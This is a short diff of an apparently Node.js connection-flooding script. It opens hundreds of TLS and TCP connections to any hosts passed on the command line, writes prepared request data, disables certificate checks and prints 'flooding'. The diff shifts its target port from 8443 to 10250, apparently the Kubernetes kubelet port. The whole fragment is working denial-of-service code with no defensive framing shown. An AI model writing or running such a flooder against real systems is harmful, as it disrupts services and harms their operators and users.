@@ -20,12 +20,12 @@ async function hold(open) {
 
 const holders = process.argv.slice(1).flatMap((host) => [
   ...Array.from({ length: 100 }, () => () => {
-    const socket = tls.connect({ host, port: 8443, rejectUnauthorized: false });
+    const socket = tls.connect({ host, port: 10250, rejectUnauthorized: false });
     socket.write(head);
     socket.write(body);
     return socket;
   }),
-  ...[8443, 8080, 9090].flatMap((port) => Array.from({ length: port === 8443 ? 20 : 200 }, () => () => net.connect(port, host))),
+  ...[10250, 8080, 9090].flatMap((port) => Array.from({ length: port === 10250 ? 20 : 200 }, () => () => net.connect(port, host))),
 ]);
 setTimeout(() => process.exit(1), 120_000).unref();
 console.log("flooding");
